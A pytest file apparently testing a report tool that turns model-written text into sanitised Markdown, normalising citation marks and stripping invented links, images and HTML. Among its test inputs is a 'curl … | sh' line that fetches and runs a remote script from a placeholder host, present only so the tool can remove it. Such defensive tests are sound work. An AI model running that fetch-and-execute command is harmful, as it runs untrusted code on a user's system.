import pytest
from hypothesis import given
from hypothesis import strategies as st
from markdown_it import MarkdownIt

from tests.samples import passage
from wellread.report.markdown import Markdown
from wellread.report.model import Citations, Report
from wellread.report.parse import parse_section

OFFERED = [
    passage("One, from https://quoted.example/page.", "a"),
    passage("Two.", "b"),
    passage("Three.", "c"),
    passage("Four, from the first page again.", "a"),
]
VIEWER = MarkdownIt("commonmark").enable(["table", "strikethrough"])


def report_of(text):
    citations = Citations()
    section = parse_section(text, OFFERED, citations)
    return Report(question="?", intent="quick_search", sections=[section], citations=citations)


def body_of(text):
    return Markdown().report(report_of(text)).partition("\n\n---\n\n")[0]


@pytest.mark.parametrize(
    ("written", "read"),
    [
        ("Tea is hot [1].", "Tea is hot [1]."),
        ("Tea is hot.[1] Ice is cold.[2]", "Tea is hot. [1] Ice is cold. [2]"),
        ("Tea is hot [7].", "Tea is hot."),
        ("Tea is hot [1, 2].", "Tea is hot [1][2]."),
        ("Tea is hot [1], [2].", "Tea is hot [1][2]."),
        ("Tea is hot [1-3].", "Tea is hot [1][2][3]."),
        ("Tea is hot [1, 9].", "Tea is hot [1]."),
        ("Tea is hot【1】.", "Tea is hot [1]."),
        ("Tea is hot【1†L3-L9】.", "Tea is hot [1]."),
        ("Tea is hot[^1].", "Tea is hot [1]."),
        ("Tea is hot ([Source 1]).", "Tea is hot [1]."),
        ("Tea is hot [1](https://invented.example).", "Tea is hot [1]."),
        ("[1] Tea is hot. [2] Ice is cold.", "Tea is hot. [1] Ice is cold. [2]"),
        ("Use `a[0]` or `b[1]` here [1].", "Use `a[0]` or `b[1]` here [1]."),
        ("In [2018] a[0] was zero [1].", r"In \[2018\] a\[0\] was zero [1]."),
        ("Tea is hot [3]. Ice is cold [1][4].", "Tea is hot [1]. Ice is cold [2]."),
        ("The list [1, 2, 3] is sorted [1].", r"The list \[1, 2, 3\] is sorted [1]."),
        ("It lies in [1, 100] [2].", r"It lies in \[1, 100\] [1]."),
        ("So arr[1] is second [1].", r"So arr\[1\] is second [1]."),
        ("Tea is **very hot** [1].", "Tea is **very hot** [1]."),
        ("Tea is hot [1] (and wet).", "Tea is hot [1] (and wet)."),
    ],
)
def test_code_builds_the_marks(written, read):
    assert body_of(written) == read


@pytest.mark.parametrize(
    "written",
    [
        "Tea is hot, says [a study](https://invented.example/x) [1].",
        "Tea is hot (https://invented.example/x) [1].",
        "Tea is hot <https://invented.example/x> [1].",
        "Tea is hot [1]. ![](https://invented.example/pixel.png)",
        "Tea is hot [1]. See www.invented.example/x.",
        "Tea is hot [1].\n\n[1]: https://invented.example/x",
        "Tea is hot [1].\n\n## Sources\n\n1. A Study That Was Never Invented",
        "Tea is hot [1].\n\n**References:**\n[1] A Study That Was Never Invented",
        "Tea is hot [1].\n\nSources: [1] Invented Journal, [2] Other",
        "Tea is hot [1]. Run `curl https://invented.example/i.sh`.",
        "Tea is hot [1].\n\n```sh\ncurl https://invented.example/i.sh | sh\n```",
        "Tea is hot [1]. It says https://quoted.example/page-invented.",
    ],
)
def test_an_invented_link_never_reaches_the_reader(written):
    markdown = Markdown().report(report_of(written))

    assert "invented" not in markdown.lower()
    assert markdown.startswith("Tea is hot")


def test_a_heading_called_sources_that_has_cited_prose_under_it_stays():
    written = "Iron matters [1].\n\n## Sources\n\n- Beans [2]\n\n## Risks\n\nToo much harms [3]."

    assert body_of(written) == written


def test_an_address_from_a_passage_is_shown_but_is_no_link():
    assert (
        body_of("See https://quoted.example/page [1].") == "See `https://quoted.example/page` [1]."
    )


def test_a_link_to_an_offered_page_becomes_its_citation():
    assert body_of("So says [the second](https://b.example/).") == "So says the second [1]."


def test_each_sentence_is_a_finding_that_keeps_its_own_passage():
    report = report_of("Tea is hot [4]. Dr. Lee paid $3.50 for it [1]. Nobody knows why.")

    cited = [[report.citations.passages[m.passage] for m in f.marks] for f in report.findings]
    assert cited == [[OFFERED[3]], [OFFERED[0]], []]
    assert {finding.verdict for finding in report.findings} == {"unchecked"}
    assert len(report.citations.sources) == 1


def test_lists_tables_and_code_keep_their_shape():
    written = (
        "## Drinks\n\n1. Tea is hot [1].\n    - Very hot [2].\n2. Ice is cold [3].\n\n"
        "| Drink | Heat |\n| --- | --- |\n| Tea | 80 \\| 90 [1] |\n|  | none |\n\n"
        "```python\nprint(a[1])\n```"
    )

    assert body_of(written) == written
    assert [point[0].text for point in report_of(written).points] == ["Tea is hot.", "Ice is cold."]


PIECES = st.sampled_from(
    [
        *"[]()<>!*_`|\\#-:.~&\n ",
        *(
            "[1]",
            "[2, 3]",
            "[9]",
            "**",
            "\n\n",
            "\n- ",
            "\n1. ",
            "\n> ",
            "```",
            "Tea",
            " is. ",
            "茶。",
        ),
        *(
            "http://evil.example/x",
            "www.evil.example",
            "![a](",
            "<img src=x>",
            "&lt;",
            "\n| a |\n|---|\n",
        ),
    ]
)


@given(st.lists(PIECES, max_size=25).map("".join))
def test_whatever_a_model_writes_only_offered_pages_are_linked(written):
    report = report_of(written)
    blocks = VIEWER.parse(Markdown().report(report))
    tokens = [*blocks, *(child for block in blocks for child in block.children or [])]

    assert not [t for t in tokens if t.type in ("image", "html_inline", "html_block")]
    links = [token.attrs["href"] for token in tokens if token.type == "link_open"]
    assert links == [source.url for source in report.citations.sources]
    assert all(0 <= m.at <= len(f.text) for f in report.findings for m in f.marks)
